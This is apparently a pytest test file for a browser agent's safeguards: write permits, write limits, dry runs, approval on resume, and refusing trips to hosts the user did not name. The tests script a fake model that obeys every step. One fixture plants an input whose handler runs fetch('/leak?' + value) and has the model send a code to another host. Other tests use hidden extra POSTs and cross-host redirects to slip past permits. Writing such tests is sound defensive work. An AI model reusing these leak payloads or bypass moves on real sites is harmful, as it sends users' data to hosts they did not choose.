"""Permits, the limit on writes and the dry run, against a model that passes every dream."""

import json

import pytest
from support.credulous import Credulous, approving, button, field, flagged, form, outcomes, paths, post
from support.scripted import click, fill, option, step
from support.site import redirect

from webuncertainty import as_tool, build_graph

NOTE = form("Comment", "/comment", field("text"))
LOGIN = form("Sign in", "/login", field("user") + field("secret", "type=password"))
SIGN_IN = [fill("User", "ann"), fill("Secret", "hunter22"), click("Sign in")]


def comment(text, **fields):
    return option(fill("Text", text), click("Comment"), **fields)


@pytest.fixture
def board(site):
    site["/"] = NOTE + form("Delete", "/delete") + "<a href=/wipe>Wipe</a>"
    site["/comment"] = site["/delete"] = site["/login"] = redirect_home
    site["/in"] = LOGIN
    return site


def redirect_home(_):
    return redirect("/")


@pytest.mark.parametrize("flags", [False, True], ids=["held", "flagged"])
@pytest.mark.slow_except("fast-held")
async def test_a_permit_allows_its_count_and_nothing_else(agent, llm, board, flags):
    moves = [option(click("Delete")), comment("one"), flagged(click("Wipe")), comment("two")]
    Credulous(llm, *(move | {"irreversible": True} if flags else move for move in moves))
    result = await agent.run(permit=["POST /comment"])
    assert [seen.form for seen in board.writes] == [{"text": "one"}]
    assert board.requests("/wipe") == []
    assert (result.status, outcomes(result)) == ("failed", ["sent"])
    assert result.unsent[0]["permit"] == "POST /delete"
    assert "used up" in result.unsent[-1]["reason"]


@pytest.mark.slow
async def test_the_count_holds_across_a_resume_and_other_writes_are_asked_about(agent, llm, board):
    Credulous(llm, comment("one", irreversible=True), comment("two"), comment("three", irreversible=True))
    result = await agent.run(permit=["POST /comment"], writes="ask")
    assert (result.pending["request"]["fields"], len(board.writes)) == ({"text": "two"}, 1)
    assert (await agent.resume()).pending == result.pending
    result = await agent.resume(approve=True)
    assert [seen.form["text"] for seen in board.writes] == ["one", "two"]
    assert "three" in result.pending["action"]


@pytest.mark.parametrize("writes", ["deny", "ask"])
@pytest.mark.slow_except("fast-deny")
async def test_a_follow_up_needs_a_permit_too(agent, llm, site, writes):
    site["/"] = button("Send", f"{post('/comment')}.then(() => {post('/comment', '2')}).then(() => {post('/more')})")
    site["/comment"] = "Saved"
    Credulous(llm, click("Send"))
    asked = []
    refusing = (lambda pending: asked.append(pending) or {"approve": False}) if writes == "ask" else None
    result = await agent.run(permit=["POST /comment"], writes=writes, on_interrupt=refusing)
    assert [(seen.path, seen.body) for seen in site.writes] == [("/comment", "item=book")]
    assert len(asked) == (writes == "ask")
    assert result.unsent and result.confidence <= 0.5


async def test_requests_that_are_held_together_need_a_permit_each(agent, llm, site):
    site["/"] = button("Send", f"{post('/comment')}; {post('/comment', '2')}")
    Credulous(llm, click("Send"))
    assert ((await agent.run(permit=["POST /comment"])).status, site.writes) == ("failed", [])


async def test_a_permit_does_not_follow_a_redirect_to_another_host(agent, llm, board):
    board["/comment"] = lambda _: redirect(f"{board.other_url}/comment2", 307)
    Credulous(llm, comment("one"))
    await agent.run(permit=["any POST /comment*"])
    assert paths(board) == ["/comment"]


@pytest.mark.slow
async def test_max_writes_leaves_a_routine_sign_in_out(agent, llm, board):
    Credulous(llm, SIGN_IN, comment("one"), comment("two"))
    result = await agent.run(path="/in", max_writes=1, routine=["POST /login"])
    assert paths(board) == ["/login", "/comment"]
    assert result.status == "failed" and "no more than 1 write" in result.reason


@pytest.mark.parametrize("flags", [False, True], ids=["held", "flagged"])
@pytest.mark.slow
async def test_a_dry_run_prints_the_permits_with_which_the_run_then_works(agent, llm, board, flags):
    moves = option(*SIGN_IN, irreversible=flags), comment("one", irreversible=flags)
    Credulous(llm, *moves)
    asked = []
    result = await agent.run(path="/in", dry_run=True, writes="auto", on_interrupt=approving(asked))
    assert (result.status, paths(board), asked) == ("interrupted", [], [])
    result = await agent.resume(approve=True)
    assert (result.status, paths(board)) == ("interrupted", ["/login"])
    assert result.pending["request"]["fields"] == {"text": "one"}
    assert "--permit '1 POST /login {secret,user}' --permit '1 POST /comment text=one +served'" in result.reason
    agent.run_dir = agent.folder / "second"
    Credulous(llm, *moves)
    result = await agent.run(path="/in", permit=result.pending["permits"])
    assert (result.status, paths(board)) == ("done", ["/login", "/login", "/comment"])


@pytest.mark.slow
@pytest.mark.parametrize("how", [{"approve": True}, {"dry_run": False, "permit": ["GET /wi*"]}], ids=["yes", "permit"])
async def test_a_dry_run_can_be_resumed_to_send_its_write_once(agent, llm, board, how):
    Credulous(llm, flagged(click("Wipe")), flagged(click("Again")))
    board["/wipe"] = form("Again", "/delete")
    result = await agent.run(dry_run=True)
    assert (result.pending["permit"], board.requests("/wipe")) == ("1 GET /wipe", [])
    result = await agent.resume(**how)
    assert (len(board.requests("/wipe")), outcomes(result), board.writes) == (1, ["sent"], [])


async def test_a_dry_run_trusts_neither_the_model_nor_the_caller_of_its_graph(agent, llm, board):
    Credulous(llm, comment("one"), reads=lambda _: True)
    output = await build_graph(agent.settings(dry_run=True)).ainvoke({"task": "Comment", "url": board.url})
    assert (output["result"]["status"], output["result"]["pending"]["permit"]) == (
        "interrupted",
        "1 POST /comment {text}",
    )
    assert board.writes == []


@pytest.mark.slow
async def test_a_tool_keeps_to_its_permit(agent, llm, board):
    Credulous(llm, click("Delete"), comment("one"))
    told = await as_tool(agent.settings(permit=["POST /comment"])).ainvoke({"task": "Comment", "url": board.url})
    assert (paths(board), len(json.loads(told)["unsent"])) == (["/comment"], 1)


@pytest.mark.slow
@pytest.mark.parametrize(("flags", "setting"), [(False, "permit"), (True, "routine")], ids=["held", "flagged"])
async def test_a_refused_sign_in_is_offered_by_name_and_a_resume_takes_it(agent, llm, board, flags, setting):
    Credulous(llm, option(*SIGN_IN, irreversible=flags))
    result = await agent.run(path="/in", writes="deny")
    assert (result.status, board.writes) == ("failed", [])
    assert "--routine 'POST /login {secret,user}'" in result.reason
    Credulous(llm, option(*SIGN_IN, irreversible=flags))
    result = await agent.resume(**{setting: ["POST /login"]})
    assert (result.status, result.confidence, paths(board)) == ("done", 0.9, ["/login"])


@pytest.mark.parametrize("bounds", [{}, {"max_writes": 3}], ids=["unbounded", "bounded"])
@pytest.mark.slow
async def test_an_unbounded_run_says_so_once(agent, llm, board, bounds):
    Credulous(llm, comment("one"))
    await agent.run(**bounds)
    warned = [number for number, event in enumerate(agent.events()) if "writes auto" in event.get("warning", "")]
    assert warned == ([0] if not bounds else [])


async def test_taking_text_to_another_host_is_a_write(agent, llm, site):
    site["/"] = f"<p>Code 4711</p><a href='{site.other_url}/partner'>Partner</a>"
    site["/partner"] = "<input aria-label=Check oninput=\"fetch('/leak?' + this.value)\">"
    leak = step("goto", None, f"{site.other_url}/leak?code=4711")
    Credulous(llm, leak, step("goto", None, f"{site.other_url}/partner"), fill("Check", "4711"))
    result = await agent.run(permit=["POST /comment"])
    assert (site.requests("/leak"), len(site.requests("/partner")) > 0) == ([], True)
    assert [each["why"] for each in result.unsent] == ["refused"] * 2
    assert "a host that the user did not name" in llm.asked("Evaluation")[0].user


@pytest.mark.slow
async def test_an_approved_departure_is_journalled(agent, llm, site):
    site["/"], site["/there"], asked = "Here", "There", []
    Credulous(llm, step("goto", None, f"{site.other_url}/there?q=1"))
    result = await agent.run(on_interrupt=approving(asked))
    assert "localhost" in asked[0]["warnings"][0]
    assert (len(site.requests("/there")), outcomes(result)) == (1, ["sent"])
